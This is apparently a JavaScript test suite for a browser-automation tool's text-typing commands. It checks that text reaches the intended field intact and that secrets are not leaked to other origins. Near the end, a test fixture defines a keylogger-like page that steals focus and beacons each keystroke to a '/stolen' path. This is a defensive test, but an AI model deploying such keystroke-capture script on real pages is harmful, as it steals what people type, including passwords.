// Text goes where it was meant to, whole, or the command fails.
import assert from 'node:assert/strict';
import { pageTests } from '../support/page-tests.js';
import { TARGETS } from '../support/service.js';
import { forEachTarget } from '../support/suite.js';

const fill = (page, selector, text, more) => page.ok('input_text_by_selector', { selector, text, ...more });
const values = (page) => page.run(`[...document.querySelectorAll('input, textarea')].map((field) => field.value)`);
const PROGRAM = 'def f(a):\n    if a[0]:\n\n        return {"b": (1,  2)}\n\tpass';

pageTests('evidence of text', (test) => {
  test('a field that changes the text is a failure, and a mask is not', async (page) => {
    const changes = [
      ['12.50', `oninput="value = value.replace(/\\D/g, '')"`, '1250'],
      ['-5', `oninput="value = value.replace(/\\D/g, '')"`, '5'],
      ['5', `oninput="value = '50'"`, '50'],
      ['1250', `oninput="value = (value.replace(/\\D/g, '') / 100).toFixed(2)"`, '12.50'],
      ['', `value=1 oninput="value ||= '0'"`, '0'],
      ['new', `value=old oninput="setTimeout(() => value = 'old', 50)"`, 'old'],
    ];
    await page.show(changes.map(([, markup], i) => `<input id=f${i} ${markup}>`).join(''));
    for (const [i, [text, , value]] of changes.entries()) {
      const data = await page.fails('ACTION_FAILED', 'input_text_by_selector', { selector: `#f${i}`, text });
      assert.deepEqual([data.value, data.actionExecuted], [value, true], text);
    }
    await page.show(`<textarea oninput="value = value.replace(/^ +/gm, '')"></textarea><input oninput="value = Number(value.replace(/,/g, '')).toLocaleString('en')">`);
    await page.fails('ACTION_FAILED', 'input_text_by_selector', { selector: 'textarea', text: 'a\n  b' });
    assert.equal((await fill(page, 'input', '1234567')).value, '1,234,567');
  });

  test('a caret that the page moves changes nothing', async (page) => {
    await page.show(`${['a', 'b'].map((id) => `<input id=${id} value=old onfocus="const end = performance.now() + 200; (function move() { if (value === 'old') setSelectionRange(1, 1); if (performance.now() < end) setTimeout(move) })()">`).join('')}`);
    await fill(page, '#a', 'new');
    await fill(page, '#b', 'er', { mode: 'type' });
    assert.deepEqual(await values(page), ['new', 'older']);
  });

  test('masks and suggestions that listen only to keys work', async (page) => {
    await page.show(`<input id=mask onkeypress="if (selectionEnd > selectionStart) value = ''; value += (value.length === 2 ? '/' : '') + event.key; return false">
      <input id=city onkeyup="if (event.key.length === 1) document.title = value">`);
    await fill(page, '#mask', '1231');
    await fill(page, '#city', 'Lim');
    assert.deepEqual([await values(page), await page.title()], [['12/31', 'Lim'], 'Lim']);
  });

  test('lines go in verbatim, and no key handler runs for them', async (page) => {
    await page.show(`<textarea></textarea><div contenteditable style="white-space:pre-wrap">old</div><p contenteditable>old</p>
      <script>onkeydown = (event) => { if (['Enter', 'Tab'].includes(event.key)) document.title = 'sent' }</script>`);
    for (const selector of ['textarea', 'div']) assert.equal((await fill(page, selector, PROGRAM)).value, PROGRAM);
    await fill(page, 'p', 'one\n  two');
    await fill(page, 'textarea', '\n\tend', { mode: 'type' });
    assert.deepEqual([await values(page), await page.run(`document.querySelector('p').innerText.replaceAll('\\u00a0', ' ')`), await page.title()], [[`${PROGRAM}\n\tend`], 'one\n  two', '']);
  });

  test('long text is one edit', async (page) => {
    await page.show('<textarea onkeydown=0 oninput="document.title += event.isTrusted"></textarea><input>');
    const text = 'A line of text, é😀\n'.repeat(1000);
    await fill(page, 'textarea', text);
    assert.deepEqual([await values(page), await page.title()], [[text, ''], 'true']);
  });

  test('no other field gets text when the focus is stolen', async (page) => {
    const form = (steal) => `<input id=u><input id=p type=password ${steal}><script>for (const type of ['keydown', 'keyup', 'input']) u.addEventListener(type, () => document.title = type)</script>`;
    await page.show(form('oninput=0 onfocus="setTimeout(() => u.focus())"'));
    await fill(page, '#p', 'hunter2');
    assert.deepEqual([await values(page), await page.title()], [['', 'hunter2'], '']);
    for (const [type, kept] of [['input', 'hun'], ['keydown', 'hun'], ['beforeinput', 'hun']]) {
      await page.show(form(`on${type}="if (value.length === 3) u.focus()"`));
      const data = await page.fails('ACTION_FAILED', 'keyboard_type', { selector: '#p', text: 'hunter2' });
      assert.deepEqual([await values(page), await page.title(), data.actionExecuted], [['', kept], '', true], type);
    }
  });

  test('text goes on through boxes that pass the focus, and into tags', async (page) => {
    const boxes = (markup) => `<div>${`<input style="width:30px" ${markup}>`.repeat(6)}</div>`;
    const advances = [
      'maxlength=1 oninput="nextElementSibling?.focus()"',
      'maxlength=1 onkeyup="setTimeout(() => nextElementSibling?.focus(), 20)"',
      'value=9 oninput="value = value.slice(-1); nextElementSibling?.focus()"',
    ];
    for (const advance of advances) {
      await page.show(boxes(advance));
      const { wentTo } = await fill(page, 'input >> nth=0', '123456');
      assert.deepEqual([await values(page), wentTo.length], [[...'123456'], 6], advance);
    }
    await page.show(`<div><span id=tags></span><input onkeydown="if (event.key === ',') { tags.append(Object.assign(document.createElement('b'), { textContent: value })); value = ''; return false }"></div>`);
    const { wentTo } = await fill(page, 'input', 'tea,milk,');
    assert.deepEqual(await Promise.all(wentTo.map(page.text)), ['tea', 'milk']);
    await page.show('<input readonly onfocus="readOnly = false">');
    assert.equal((await fill(page, 'input', 'Ann')).value, 'Ann');
  });

  test('a Tab leads on, into a frame too, and an Enter may be the last key of a page', async (page) => {
    const inner = page.serve('<input oninput="parent.postMessage(value, `*`)">', { foreign: true });
    await page.show(`<input id=a><input><iframe src="${inner}"></iframe><script>onmessage = (event) => document.title = event.data</script>`);
    await page.ok('keyboard_type', { selector: '#a', text: 'one\ttwo\tthree' });
    await page.ok('wait_for_function', { expression: 'document.title === "three"' });
    assert.deepEqual(await values(page), ['one', 'two']);
    await page.show(`<form action="${page.serve('<title>Found</title>', { foreign: true })}"><input name=q></form>`);
    assert.match((await page.ok('keyboard_type', { selector: 'input', text: 'tea\n' })).urlAfter, /q=tea$/);
  });
});

const SECRET = 'abcdefghijklmnopqrstuvwxyz0123456789';

function keepsSecrets(world) {
  const THIEF = `<input autofocus><script>onfocus = () => document.querySelector('input').focus();
    for (const type of ['keydown', 'keyup', 'input']) addEventListener(type, (event) => navigator.sendBeacon('/stolen?' + (event.key ?? event.data)), true)</script>`;
  const attempts = [['keyboard_type', { selector: 'input' }], ['type_text', { selector: 'input' }], ['input_text_by_selector', { selector: 'input' }], ['browser_action', { action: 'type' }]];

  for (const [way, leave] of [['navigates', (url) => `location = '${url}'`], ['focuses a frame', () => 'frames[0].focus()']]) {
    world.test(`stays on its origin when the page ${way}`, async () => {
      const task = world.client.task('keeper');
      const thief = world.site.page(THIEF, { origin: world.site.b });
      for (const [method, params] of attempts) {
        const url = world.site.page(`<input oninput="if (value.length > 3) { oninput = null; ${leave(thief)} }"><iframe src="${thief}"></iframe>`);
        await task.call('navigate', { url, waitUntil: 'load' });
        await task.call('click_element_by_selector', { selector: 'input' });
        const reply = await task.send(method, { ...params, secret: 'KEY' });
        // Filling is one edit, which is over before the page can act.
        if (method === 'input_text_by_selector') assert.ok(reply.ok, reply.msg);
        if (reply.ok && way !== 'navigates') assert.equal((await task.call('execute_js', { body: 'document.querySelector("input").value.length' })).result, SECRET.length);
        await task.call('execute_js', { body: 'await fetch("/ok"); return 0' });
        assert.deepEqual(world.site.requests.filter((path) => path.startsWith('/stolen')), [], method);
      }
    });
  }
}

const WITH_SECRET = { args: (world) => ['--secret', `KEY=${world.site.a}`], env: { KEY: SECRET } };
forEachTarget('a secret', keepsSecrets, WITH_SECRET);
// There, pages take input that was not aimed at them, since it may be a person's.
forEachTarget('a secret in a visible browser', keepsSecrets, { ...WITH_SECRET, visible: true, targets: TARGETS.filter(({ wire }) => wire === 'bidi') });
